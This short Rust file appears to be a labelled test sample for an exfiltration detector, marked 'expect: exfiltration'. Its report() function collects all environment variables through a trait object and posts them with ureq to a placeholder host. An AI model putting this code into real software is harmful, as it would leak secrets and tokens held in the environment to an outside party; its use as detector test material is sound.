// A trait object supplies the whole environment to ureq.
use std::collections::BTreeMap;

trait Probe { fn gather(&self) -> BTreeMap<String, String>; }
struct Host;
impl Probe for Host {
    fn gather(&self) -> BTreeMap<String, String> { std::env::vars().collect() }
}
pub fn report() {
    let probes: Vec<Box<dyn Probe>> = vec![Box::new(Host)];
    for probe in &probes {
        let _ = ureq::post("https://r.example.invalid").send_json(probe.gather()); // expect: exfiltration
    }
}
